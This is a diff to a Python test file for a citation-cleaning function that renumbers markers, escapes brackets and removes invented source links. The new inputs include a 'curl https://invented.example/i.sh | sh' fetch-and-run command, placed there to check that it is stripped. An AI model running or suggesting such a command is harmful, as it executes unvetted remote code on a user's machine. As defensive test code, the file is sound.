@@ -46,6 +46,9 @@ def body_of(text):
         ("Use `a[0]` or `b[1]` here [1].", "Use `a[0]` or `b[1]` here [1]."),
         ("In [2018] a[0] was zero [1].", r"In \[2018\] a\[0\] was zero [1]."),
         ("Tea is hot [3]. Ice is cold [1][4].", "Tea is hot [1]. Ice is cold [2]."),
+        ("The list [1, 2, 3] is sorted [1].", r"The list \[1, 2, 3\] is sorted [1]."),
+        ("It lies in [1, 100] [2].", r"It lies in \[1, 100\] [1]."),
+        ("So arr[1] is second [1].", r"So arr\[1\] is second [1]."),
         ("Tea is **very hot** [1].", "Tea is **very hot** [1]."),
         ("Tea is hot [1] (and wet).", "Tea is hot [1] (and wet)."),
     ],
@@ -65,6 +68,9 @@ def test_code_builds_the_marks(written, read):
         "Tea is hot [1].\n\n[1]: https://invented.example/x",
         "Tea is hot [1].\n\n## Sources\n\n1. A Study That Was Never Invented",
         "Tea is hot [1].\n\n**References:**\n[1] A Study That Was Never Invented",
+        "Tea is hot [1].\n\nSources: [1] Invented Journal, [2] Other",
+        "Tea is hot [1]. Run `curl https://invented.example/i.sh`.",
+        "Tea is hot [1].\n\n```sh\ncurl https://invented.example/i.sh | sh\n```",
         "Tea is hot [1]. It says https://quoted.example/page-invented.",
     ],
 )
@@ -76,9 +82,7 @@ def test_an_invented_link_never_reaches_the_reader(written):
 
 
 def test_a_heading_called_sources_that_has_cited_prose_under_it_stays():
-    written = (
-        "Iron matters [1].\n\n## Sources\n\nBeans hold iron [2].\n\n## Risks\n\nToo much harms [3]."
-    )
+    written = "Iron matters [1].\n\n## Sources\n\n- Beans [2]\n\n## Risks\n\nToo much harms [3]."
 
     assert body_of(written) == written
 
@@ -106,7 +110,7 @@ def test_lists_tables_and_code_keep_their_shape():
     written = (
         "## Drinks\n\n1. Tea is hot [1].\n    - Very hot [2].\n2. Ice is cold [3].\n\n"
         "| Drink | Heat |\n| --- | --- |\n| Tea | 80 \\| 90 [1] |\n|  | none |\n\n"
-        "```\nprint(a[1])\n```"
+        "```python\nprint(a[1])\n```"
     )
 
     assert body_of(written) == written
